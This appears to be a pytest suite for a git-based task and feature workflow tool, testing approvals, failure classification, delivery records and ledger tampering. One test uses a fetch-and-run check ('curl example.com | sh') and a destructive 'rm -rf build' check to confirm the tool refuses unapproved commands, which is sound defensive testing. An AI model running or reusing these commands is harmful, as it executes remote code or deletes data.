import json
import os
import shlex
import signal
from pathlib import Path

from tests.support import hints, packets
from tests.support.packets import NODE, WORKER, classes, states, task
from tests.support.workers import Desk, follow


def dry(repo, *args):
    """Run it as a dry run, which must leave every file under HOME, refs and objects among them, as it was."""

    def everything():
        return {path: path.is_file() and path.read_bytes() for path in repo.home.path.rglob("*")}

    before = everything()
    reply = repo.json("feature", *args, "--dry-run")
    assert everything() == before
    return reply


def test_six_tasks_end_closed_past_a_bug_a_flaky_test_a_missing_tool_and_a_kill(repo):
    desk, tools = Desk(repo), repo.home.path / "desk/bin"
    repo.home.env["PATH"] += f":{tools}"
    repo.loop("policy", "set", "limits.failures", "1")
    flaky = f"test -e src/flaky && {{ test -e {desk.path}/warm || {{ touch {desk.path}/warm; false; }}; }}"
    packets.write(
        repo,
        "shop",
        task("base"),
        task("bug", "base", priority="P0"),
        task("flaky", "base", check=flaky),
        task("tool", "base", check="shop-lint src/tool"),
        task("slow", "base"),
        task("last", "bug", "flaky", "tool", "slow"),
    )
    worker = (
        f"{WORKER}; case $node in bug) echo wrong > $file;; flaky-fix1) echo >> $file;; "
        f"slow) {desk.gate('slow')};; bug-fix1) git show HEAD:$file | grep -q wrong;; esac"
    )
    valid = repo.json("feature", "validate", "shop")
    dry(repo, "approve", "shop")
    assert follow(repo, valid)["state"] == "ready"
    assert dry(repo, "run", "shop", "--command", worker)["planned"][:2] == ["bug", "base"]
    main = repo.rev("main")

    killed = repo.spawn("feature", "run", "shop", "--command", worker, "--jobs", "1")
    desk.reach("slow")
    assert "is busy (run)" in repo.loop("feature", "run", "shop", status=1).stderr
    assert repo.json("feature", "review", "shop")["state"] == "running"
    os.killpg(killed.pid, signal.SIGKILL)
    killed.communicate()
    assert classes(repo.json("feature", "review", "shop")) == {
        "bug": ("ProductBug", "draft"),
        "flaky": ("FlakyTest", "draft"),
        "tool": ("EnvFailure", "retry"),
    }

    assert "bug: ProductBug: `grep -qx done src/bug`: exit 1" in repo.loop("feature", "list").stdout

    desk.open("slow")
    resumed = repo.json("feature", "run", "shop", status=1)
    assert (resumed["state"], resumed["collected"], states(resumed)["last"]) == ("needs-person", ["slow"], "waiting")
    assert classes(resumed)["tool"] == ("EnvFailure", "draft")
    assert repo.show("shop-base")["rounds"] == 1
    assert "cannot be verified" in repo.loop("feature", "verify", "shop", status=1).stderr

    assert "on the base: exit 2" in dry(repo, "approve", "shop", "--follow-up", "bug")["description"]
    rewired = follow(repo, resumed)
    assert rewired["nodes"][-1]["depends_on"] == ["bug-fix1", "flaky", "tool", "slow"]
    assert repo.git("show", "refs/loop/work/shop-bug:src/bug") == "wrong"
    repo.loop("feature", "approve", "shop", "--follow-up", "flaky")
    tools.mkdir()
    (tools / "shop-lint").write_text('#!/bin/sh\ngrep -q done "$1"\n')
    (tools / "shop-lint").chmod(0o755)
    repo.loop("feature", "retry", "shop", "tool")
    stale = next(each["draft"]["draft"] for each in resumed["blockers"] if each["id"] == "tool")
    assert "superseded" in repo.loop("feature", "approve", "shop", "--follow-up", stale, status=1).stderr

    verified = repo.json("feature", "run", "shop")
    assert repo.rev("main") == main
    assert (verified["state"], {row["status"] for row in verified["coverage"]}) == ("deliverable", {"covered"})
    assert verified["next_command"] == "git loop audit shop"
    dry(repo, "deliver", "shop")
    assert repo.json("feature", "deliver", "shop")["state"] == "delivered"
    history = "Earlier: shop-bug failed (ProductBug), followed up by shop-bug-fix1"
    assert history in repo.loop("feature", "review", "shop").stdout
    exported = Path(repo.json("export", "shop", "--feature", "-o", repo.home.path / "shop.html")["path"]).read_text()
    assert "followed up by shop-bug-fix1" in exported and 'id="task-shop-bug"' in exported
    assert "cannot be closed" in repo.loop("feature", "close", "shop", status=1).stderr
    repo.loop("accept", "shop", "--land")
    repo.git("push", "-q", "origin", "main")
    assert repo.git("log", "--format=%s", f"{main}..main") == "Feature shop"
    assert repo.git("log", "-1", "--format=%(trailers:key=Loop-Agent,valueonly)") == "command"
    line = repo.json("why", "src/slow:1")
    assert (line["task"], line["feature_task"], line["agent"]) == ("shop", "shop-slow", "command")
    # Without a task's records, nothing says that a person wrote its lines.
    repo.git("update-ref", "-d", "refs/loop/tasks/shop-slow", kept := repo.rev("refs/loop/tasks/shop-slow"))
    assert "not known in this clone" in repo.loop("why", "src/slow:1").stdout
    repo.git("update-ref", "refs/loop/tasks/shop-slow", kept)
    assert repo.rev("main^{tree}") == repo.rev("loop-feature/shop^{tree}")

    delivery = repo.path / "features/shop/delivery"
    written = {path.name: path.read_text() for path in delivery.iterdir()}
    manifest = json.loads(written["manifest.json"])
    assert (manifest["commit"], len(manifest["tasks"])) == (repo.rev("loop-feature/shop"), 6)
    assert [each["class"] for each in manifest["failures"]] == ["ProductBug", "FlakyTest", "EnvFailure", "EnvFailure"]
    assert "| AC-bug | AC-bug holds | must | covered | bug-fix1/test passed |" in written["coverage.md"]
    assert "| shop-bug | ProductBug | shop-bug-fix1 |" in written["PR.md"]

    dry(repo, "close", "shop")
    assert repo.json("feature", "close", "shop")["closed"]["by"] == "dev@example.com"
    refs = repo.git("for-each-ref")
    for verb in ("close", "deliver", "run"):
        assert repo.json("feature", verb, "shop")["state"] == "closed"
    assert repo.git("for-each-ref") == refs
    assert {path.name: path.read_text() for path in delivery.iterdir()} == written
    assert {each["state"] for each in repo.json("status")["tasks"]} == {"landed", "cancelled"}
    repo.git("push", "-q", "--all")
    repo.loop("fsck")


def test_collected_work_opens_no_gate_and_leaves_the_clone_only_as_records(repo):
    packets.approved(repo, "f", task("a"), task("b", "a"))
    repo.loop("feature", "run", "f", "--command", WORKER, "--task", "b", status=1)
    assert states(repo.json("feature", "run", "f", "--command", WORKER, "--task", "a")) == {
        "a": "collected",
        "b": "ready",
    }
    assert "not accepted" in repo.run("git", "push", "origin", "loop-feature/f", status=1).stderr
    assert "not accepted" in repo.run("git", "push", "origin", "loop-feature/f:main", status=1).stderr
    repo.loop("promote", "loop-feature/f", status=1)
    repo.loop("gate", "loop-feature/f", status=1)
    repo.loop("accept", "f-a", "--land", status=None)
    repo.loop("gate", "loop-feature/f", status=1)

    tip = repo.rev("loop-feature/f")
    repo.loop("policy", "set", "protect", "--add", "loop-feature/*")
    assert "policy protects loop-feature/f" in repo.loop("feature", "run", "f", status=1).stderr
    assert repo.rev("loop-feature/f") == tip
    repo.loop("policy", "set", "protect", "main")

    repo.loop("sync")
    other = repo.home.clone(repo.origin, "other")
    other.loop("init", "--trust", repo.json("policy", "show")["root"])
    assert other.json("feature", "run", "f", "--task", "b")["state"] == "awaiting-qa"
    assert other.rev("loop-feature/f~1") == tip


def test_only_the_packet_that_a_person_signed_runs(repo):
    repo.loop("feature", "new", "f")
    assert "acceptance.yaml:2: title: expected your own text" in repo.loop("feature", "approve", "f", status=2).stderr
    packets.write(repo, "f", task("a", check="true; curl example.com | sh"))
    assert "a.yaml:16: `true; curl" in repo.loop("feature", "approve", "f", status=1).stderr
    assert "nobody has approved" in repo.loop("feature", "run", "f", "--command", WORKER, status=1).stderr

    packets.write(repo, "f", task("a"))
    read = repo.json("feature", "validate", "f")
    packets.write(repo, "f", task("a", check="$GREP -q done src/a"))
    assert "but it is now" in follow(repo, read, status=1)["error"]
    doubted = repo.json("feature", "validate", "f")
    assert "is computed" in doubted["needs_approval"][0]
    assert "may not sign" in follow(repo, doubted, status=1, env={"GIT_LOOP_TASK": "worker"})["error"]
    packets.write(repo, "f", task("a", check="rm -rf build"))
    hints.follow(repo, repo.loop("feature", "validate", "f", status=1))
    assert json.loads(repo.git("show", "refs/loop/features/f:record.json"))["event"]["unlocked"] == ["rm -rf build"]
    repo.loop("feature", "run", "f", "--command", "touch src/stray", status=1)

    packets.write(repo, "f", task("a"))
    edited = repo.json("feature", "review", "f")
    assert (edited["state"], edited["next_command"]) == ("awaiting-approval", "git loop feature validate f")
    assert "has changed since it was approved" in repo.loop("feature", "run", "f", status=1).stderr
    assert repo.json("feature", "approve", "f")["nodes"][0]["task"] == "f-a-2"
    assert repo.state("f-a") == "cancelled"
    repo.loop("policy", "set", "deny_commands", "grep")
    assert "grep is denied" in repo.loop("feature", "run", "f", "--command", WORKER, status=1).stderr


def test_a_features_work_lands_only_as_the_head_of_the_packet_that_is_approved(repo):
    packets.approved(repo, "f", task("a"))
    repo.loop("feature", "run", "f", "--command", WORKER)
    assert "git loop cancel f" in repo.loop("adopt", "copy", "loop-feature/f", status=1).stderr
    assert "(command: from f-a)" in repo.loop("audit", "f").stdout
    repo.loop("accept", "f")

    packets.write(repo, "f", task("a", check="grep -q done src/a"))
    assert repo.json("feature", "review", "f")["state"] == "awaiting-approval"
    for command in (["accept", "f"], ["land", "f"], ["feature", "deliver", "f"]):
        assert "has changed since it was approved" in repo.loop(*command, status=1).stderr

    assert repo.json("feature", "approve", "f", "--run")["head"]["name"] == "f-2"
    assert repo.json("audit", "f")["accept_command"] == "git loop audit f-2"
    assert "git loop audit f-2" in repo.loop("accept", "f", status=1).stderr
    repo.loop("accept", "f-2", "--land")
    assert [commit["worker"] for commit in repo.json("gate")["commits"]] == ["command"]
    packets.write(repo, "f", task("a"))
    assert repo.json("feature", "close", "f")["state"] == "closed"


def test_a_criterion_is_covered_only_by_a_pass_on_the_head_or_a_waiver(repo):
    wide = {"allowed_paths": ["src/"]}
    optional = {"commands": [{"command": "false", "required": False}]}
    packets.approved(repo, "f", task("a"), task("b", "a", constraints=wide), task("c", "b", verify=optional))
    worker = f"{WORKER}; case $node in b) echo undone > src/a;; head-fix1) rm $file; echo done > src/a;; esac"
    failed = repo.json("feature", "run", "f", "--command", worker, status=1)
    assert [row["status"] for row in failed["coverage"]] == ["uncovered", "covered", "uncovered"]
    assert classes(failed) == {"head": ("ProductBug", "draft")}
    repo.loop("accept", "f", status=1)
    assert repo.json("run", "--all") == {"tasks": []}
    verified = follow(repo, follow(repo, failed))
    assert (verified["state"], verified["reason"]) == ("needs-person", "no passing check covers AC-c")
    repo.loop("feature", "deliver", "f", status=1)
    assert "waive f AC-c" in repo.loop("accept", verified["head"]["name"], status=1).stderr
    repo.loop("feature", "waive", "f", "AC-c", "Seen | by <hand>")
    repo.loop("feature", "deliver", "f")
    text = (repo.path / "features/f/delivery/PR.md").read_text()
    assert "Seen \\| by \\<hand\\> |" in text
    assert "| false | no | exit 1 |" in text

    repo.git("switch", "-q", "loop-feature/f")
    repo.git("commit", "-q", "--allow-empty", "-m", "A commit by hand")
    moved = repo.json("feature", "review", "f")
    assert (moved["state"], moved["coverage"][0]["status"]) == ("awaiting-qa", "uncovered")


def test_a_criterion_whose_checks_passed_before_is_for_a_person_to_judge(repo):
    both = {"commands": ["test -e README.md", "grep -qx done src/b"]}
    packets.write(repo, "f", task("a", check="test -e README.md"), task("b", verify=both))
    acceptance = json.loads((repo.path / "features/f/acceptance.yaml").read_text())
    acceptance["acceptance"].append({"id": "AC-no", "title": "It flies", "priority": "wont"})
    repo.write({"features/f/acceptance.yaml": json.dumps(acceptance)})
    assert "add --run" in repo.loop("feature", "approve", "f", "--command", WORKER, status=2).stderr
    ran = repo.json("feature", "approve", "f", "--run", "--command", WORKER)
    assert [row["status"] for row in ran["coverage"]] == ["unproven", "covered", "excluded"]
    assert ran["head"]["state"] == "needs-review"
    doubt = "criterion AC-a (AC-a holds) is unproven: its checks passed before the work began"
    pack = repo.json("audit", "f")
    assert pack["test_changes"] == [doubt]
    assert doubt in repo.loop("accept", "f", status=1).stderr
    repo.run(*shlex.split(pack["accept_command"]))
    assert follow(repo, repo.json("feature", "review", "f"))["state"] == "closed"
    assert "| must | unproven |" in (repo.path / "features/f/delivery/coverage.md").read_text()


def test_work_that_fails_only_as_merged_goes_back_to_its_worker(repo):
    desk = Desk(repo)
    packets.approved(repo, "f", task("a"), task("b", check="test ! -e src/a || grep -q both src/b"))
    worker = (
        f"{NODE}; if test $node = a; then until test -e {desk.path}/b; do sleep 0.05; done; echo done > $file; "
        f"elif grep -q 'fails when merged'; then echo both > $file; "
        f"else touch {desk.path}/b; until git cat-file -e loop-feature/f:src/a; do sleep 0.05; done; "
        "echo alone > $file; fi"
    )
    repo.loop("feature", "run", "f", "--command", worker)
    assert (repo.git("show", "loop-feature/f:src/b"), repo.show("f-b")["rounds"]) == ("both", 2)


def test_an_auditors_findings_and_a_persons_rework_of_the_head_go_to_the_features_worker(repo):
    repo.write({"features/f/need.md": "Whole cents.\n"})
    packets.approved(repo, "f", task("a", source_docs={"requirement": "../need.md"}), task("b"))
    critic = "case $GIT_LOOP_TASK in f-b) echo Decision: BLOCKED; echo Reason: Ask legal;; *) "
    critic += (
        "if grep -q cents src/a; then echo Decision: ACCEPTED; else echo Decision: REWORK; echo Reason: Cite; fi; esac"
    )
    repo.git("config", "loop.agent.critic.command", critic)
    repo.git("config", "loop.agent.critic.external", "false")
    worker = (
        f'told=$(cat); case $told in *"Add a note"*) echo note >> src/a;; *) {WORKER};; esac; '
        'case $told in *Cite*) cat $(echo "$told" | grep -o "/.*need.md") >> $file;; esac'
    )
    assert (
        "no agent named nobody"
        in repo.loop("feature", "run", "f", "--auditor", "nobody", "--command", worker, status=2).stderr
    )
    ran = repo.json("feature", "run", "f", "--command", worker, "--auditor", "critic", status=1)
    assert (ran["collected"], repo.git("show", "loop-feature/f:src/a")) == (["a"], "done\nWhole cents.")
    assert (classes(ran), ran["next_command"]) == ({"b": ("NeedsHuman", "card")}, "git loop audit f-b")
    assert ran["blockers"][0]["facts"] == ["audit: critic blocked it: Ask legal"]

    repo.loop("accept", "f-b")
    repo.loop("feature", "run", "f")
    assert repo.json("rework", "f", "Add a note")["next_command"] == "git loop run f"
    assert follow(repo, repo.json("feature", "review", "f"))["state"] == "verified"
    assert repo.json("feature", "review", "f")["state"] == "deliverable"
    repo.loop("accept", "f", "--land")
    assert repo.git("show", "main:src/a") == "done\nWhole cents.\nnote"
    repo.commit("A line above", {"src/a": "above\ndone\nWhole cents.\nnote\n"})
    assert [repo.json("why", f"src/a:{line}")["feature_task"] for line in (3, 4)] == ["f-a", None]


def test_four_commands_lead_from_a_requirement_that_everyone_is_told_to_landed_work(repo):
    def answer(*tasks):
        return json.dumps({"acceptance": [{"id": "AC-a", "title": "It works: yes"}], "tasks": tasks})

    answers = {"bad": answer(task("a", "gone")), "good": f"Here it is:\n```json\n{answer(task('a'))}\n```\n"}
    repo.commit("Answers", {**answers, "need.md": "\ufeffMake a, in whole cents.\r\n"})
    drafter = "if grep -q 'there is no task gone'; then cat good; else cat bad; fi"
    repo.write({"features/other/requirement.md": "Make b."})
    assert "another requirement" in repo.loop("feature", "new", "other", "--from", "need.md", status=2).stderr

    drafted = repo.loop("feature", "new", "f", "--from", "need.md", "--command", drafter).stdout
    assert "grep -qx done src/a" in drafted
    approving = shlex.split(drafted.rpartition("next: ")[2])
    repo.run(*approving, "--run", "--command", f"grep -q 'in whole cents' && {{ {WORKER}; }}")
    assert "Make a, in whole cents." in repo.loop("audit", "f").stdout
    repo.loop("accept", "f", "--land")
    assert repo.git("show", "main:src/a") == "done"
    assert "Needs you" not in repo.loop("status").stdout
    assert "already has a packet" in repo.loop("feature", "new", "f", "--from", "need.md", status=2).stderr


def test_a_forged_or_rewound_ledger_breaks_its_feature_until_it_is_repaired(repo):
    packets.approved(repo, "f", task("a"))
    ref = "refs/loop/features/f"
    forged = repo.git("commit-tree", "-p", ref, "-m", "Approved", f"{ref}^{{tree}}")
    repo.git("update-ref", "refs/loop/features/copy", ref)
    assert repo.json("feature", "review", "copy", status=3)["state"] == "broken"
    for tip in (forged, repo.rev(f"{ref}~1")):
        repo.git("update-ref", ref, tip)
        hints.follow(repo, repo.loop("feature", "run", "f", "--command", WORKER, status=3), status=None)
        assert [(each["name"], each["state"]) for each in repo.json("feature", "list")["features"]] == [("f", "ready")]
